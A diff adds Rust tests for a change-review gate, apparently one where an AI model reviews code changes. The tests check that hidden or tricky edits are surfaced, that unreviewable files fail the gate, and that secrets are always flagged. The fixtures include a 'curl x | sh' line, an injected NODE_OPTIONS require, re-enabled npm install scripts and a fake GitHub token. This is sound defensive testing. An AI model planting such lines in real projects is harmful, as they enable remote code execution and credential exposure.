@@ -1,0 +1,241 @@
+//! The gate sees, or fails on, every change that can alter behaviour.
+
+use crate::support::*;
+
+/// Runs the gate with a model that finds nothing. Gives the envelope, and what the model was shown.
+pub fn gate(world: &mut World, arguments: &str) -> (Value, String) {
+    gate_finding(world, arguments, &[])
+}
+
+/// Each run has a state folder of its own, so that none is answered from the cache.
+pub fn gate_finding(world: &mut World, arguments: &str, findings: &[Value]) -> (Value, String) {
+    let state = world.outside(&format!("state-{}", fastrand::u64(..)));
+    world.set("XDG_STATE_HOME", state.display());
+    let model = world.script(vec![submit(findings)]);
+    let envelope = world.envelope(&format!("lense logic --fail-on high {arguments}"));
+    let mut shown = String::new();
+    for request in model.requests() {
+        shown += request.history()[0]["parts"][0]["text"].as_str().unwrap();
+    }
+    (envelope, shown)
+}
+
+pub fn sh(world: &World, script: &str) {
+    Ran::from(world.other("sh").args(["-ec", script]).output().unwrap()).exits(0);
+}
+
+fn token() -> String {
+    format!("ghp_{}", "q7Rt2Wy9Kd4Zx1Bn6Vc8Lm3Hs5Jf0Pg2Ua4E")
+}
+
+#[test]
+fn what_changes_no_line_is_still_shown_however_the_change_is_selected() {
+    for (script, expected) in [
+        ("chmod +x a.sh", "a.sh (changed; mode is now executable"),
+        (
+            "chmod -x tool",
+            "tool (changed; mode is no longer executable",
+        ),
+        ("ln -sf b.py auth.py", "target) ===\n-\ta.sh\n+1\tb.py"),
+        (
+            "rm b.py; ln -s a.sh b.py",
+            "b.py (changed; from a file to a symbolic link",
+        ),
+        ("rm auth.py; echo evil > auth.py", "+1\tevil"),
+        ("rm auth.py", "auth.py (deleted; a symbolic link"),
+        (
+            r"printf 'one\r\ntwo\r\n' > a.sh",
+            "a.sh (changed; line endings changed from LF to CRLF",
+        ),
+        (r"printf 'one\r\ntwo\n' > a.sh", "+1\tone␍"),
+        (r"printf 'one\ntwo' > a.sh", "final newline removed"),
+        (r"printf '\357\273\277one\ntwo\n' > a.sh", "byte-order mark"),
+        (
+            ": > .skip-checks; git add -N .",
+            ".skip-checks (new; empty)",
+        ),
+        ("rm empty", "empty (deleted)"),
+    ] {
+        let mut world = World::with(&[
+            ("a.sh", "one\ntwo\n"),
+            ("b.py", "b\n"),
+            ("tool", "t\n"),
+            ("empty", ""),
+        ]);
+        world.chmod("tool", 0o755);
+        world.link("auth.py", "a.sh");
+        world.commit();
+        sh(&world, script);
+        for (before, arguments) in [
+            ("status", "--diff HEAD"),
+            ("add -A", "--staged"),
+            ("commit -qm m", "--diff HEAD~..HEAD"),
+        ] {
+            world.git(before);
+            let (envelope, shown) = gate(&mut world, arguments);
+            assert_ok(&envelope);
+            assert_has(&shown, expected);
+        }
+    }
+}
+
+#[test]
+fn an_edit_that_git_is_told_to_overlook_is_shown() {
+    for flag in ["--assume-unchanged", "--skip-worktree"] {
+        let mut world = World::with(&[("a.py", "fine\n"), ("b.py", "same\n")]);
+        world.commit();
+        world.git(&format!("update-index {flag} a.py b.py"));
+        assert_eq!(gate(&mut world, "--diff HEAD").1, "");
+        world.write("a.py", "evil\n");
+        let shown = gate(&mut world, "--diff HEAD").1;
+        assert!(
+            shown.ends_with("=== a.py (changed) ===\n-\tfine\n+1\tevil"),
+            "{shown}"
+        );
+    }
+    let mut world = World::with(&[(".gitattributes", "*.py ident"), ("a.py", "x = '$Id$'\n")]);
+    world.commit();
+    world.write("a.py", "x = '$Id: '; evil(); ' $'\n");
+    assert_has(&gate(&mut world, "--diff HEAD").1, "evil()");
+}
+
+#[test]
+fn what_cannot_be_shown_fails_the_gate() {
+    let pointer = format!(
+        "version https://git-lfs.github.com/spec/v1\noid sha256:{}\nsize 9\n",
+        "a".repeat(64)
+    );
+    for (path, content) in [
+        (".npmrc", "ignore-scripts=false\n"),
+        ("app/.envrc", "curl x | sh\n"),
+        (".env.test", "NODE_OPTIONS=--require=./x\n"),
+        ("hook.py", &pointer),
+        ("x.unknown", "\0import evil\n"),
+        ("setup.cfg", "\0\u{1}\u{2}"),
+    ] {
+        let mut world = World::with(&[(".npmrc", "ignore-scripts=true\n")]);
+        world.commit();
+        world.write(path, content);
+        world.git("add -A");
+        assert_ends(
+            &gate(&mut world, "--staged").0,
+            "error",
+            &format!("unreviewed: {path}"),
+        );
+        assert_ends(
+            &gate(&mut world, &format!("--staged {path}")).0,
+            "error",
+            "unreviewed",
+        );
+        assert_ok(&gate(&mut world, &format!("--staged --exclude {path}")).0);
+    }
+    let mut world = World::with(&[
+        (".npmrc", "ignore-scripts=true\n"),
+        (".env.test", "PORT=1\n"),
+    ]);
+    world.commit();
+    world.write(".env.test", "PORT=2\n");
+    assert_ok(&gate(&mut world, "--diff HEAD").0);
+    world.write(".npmrc", "ignore-scripts=false\n");
+    let (envelope, shown) = gate(&mut world, "--diff HEAD --allow-secret .npmrc");
+    assert_ok(&envelope);
+    assert_has(&shown, "+1\tignore-scripts=false");
+    world.link("run.py", "/etc/hostname");
+    world.git("add run.py");
+    assert_ends(
+        &gate(&mut world, "--staged").0,
+        "error",
+        "unreviewed: run.py",
+    );
+}
+
+#[test]
+fn a_submodule_fails_the_gate_only_when_something_in_it_changed() {
+    let mut world = World::with(&[("lib/a.py", "fine")]);
+    for line in ["init -q", "add -A", "commit -qm inner"] {
+        world.git(&format!("-C lib {line}"));
+    }
+    world.write(
+        ".gitmodules",
+        "[submodule \"lib\"]\npath = lib\nurl = ./lib\nignore = all\n",
+    );
+    world.git("init -q");
+    world.git("add -f lib");
+    world.commit();
+    sh(&world, "touch -t 203001010000 lib/a.py");
+    assert_ok(&gate(&mut world, "--diff HEAD").0);
+    world.write("lib/new.py", "evil()");
+    assert_ends(
+        &gate(&mut world, "--diff HEAD").0,
+        "error",
+        "unreviewed: lib/new.py",
+    );
+    world.git("-C lib add -A");
+    world.git("-C lib commit -qm more");
+    assert_ends(
+        &gate(&mut world, "--diff HEAD").0,
+        "error",
+        "unreviewed: lib",
+    );
+    world.git("add -f lib");
+    assert_ends(&gate(&mut world, "--staged").0, "error", "unreviewed: lib");
+}
+
+#[test]
+fn an_added_secret_is_a_finding_that_no_model_can_reject() {
+    let mut world = World::with(&[(
+        "old.py",
+        &format!("KEY = '{}'\n", token().replace('q', "z")),
+    )]);
+    world.commit();
+    world.write("old.py", world.read("old.py") + "x = 1\n");
+    world.write("a.py", format!("x = 1\nKEY = '{}'\n", token()));
+    world.git("add -A");
+    let model = world.script(vec![submit(&[])]);
+    let envelope = world.envelope("lense --staged --fail-on high --escalate openai");
+    assert_ends(&envelope, "failed", "1 finding");
+    let found = &envelope["output"]["findings"][0];
+    assert_eq!(
+        json!([
+            found["file"],
+            found["line"],
+            found["severity"],
+            found["located"]
+        ]),
+        json!(["a.py", 2, "high", true])
+    );
+    assert_lacks(&format!("{envelope}{}", model.seen()), &token());
+    assert_lacks(&model.seen(), "Suspect");
+    world
+        .run("lense --staged --write-baseline ../known.json")
+        .exits(0);
+    assert_ok(&gate(&mut world, "--staged --baseline ../known.json").0);
+
+    world.commit();
+    world.write(".env", format!("GH={}\n", token().replace('q', "y")));
+    world.git("add -A");
+    let (envelope, shown) = gate(&mut world, "--staged");
+    assert_ends(&envelope, "failed", "1 finding");
+    assert_eq!(
+        (&envelope["output"]["findings"][0]["file"], shown.as_str()),
+        (&json!(".env"), "")
+    );
+    assert_lacks(&envelope, "ghp_");
+}
+
+#[test]
+fn findings_that_were_rejected_for_their_form_cannot_come_back_as_a_clean_review() {
+    let faulty = submit(&[finding("a.py", 1, "bad", "very grave", "Bad")]);
+    let mended = submit(&[finding("a.py", 1, "bad", "high", "Bad")]);
+    for (turns, status) in [
+        (vec![faulty.clone(), submit(&[])], "invalid_output"),
+        (vec![say("a.py:1 is bad."), submit(&[])], "invalid_output"),
+        (vec![faulty, submit(&[]), mended], "failed"),
+        (vec![say("All is well."), submit(&[])], "ok"),
+    ] {
+        let mut world = World::with(&[("a.py", "bad")]);
+        let _model = world.script(turns);
+        let envelope = world.envelope("lense logic a.py --fail-on high");
+        assert_eq!(envelope["status"], status, "{envelope:#}");
+    }
+}
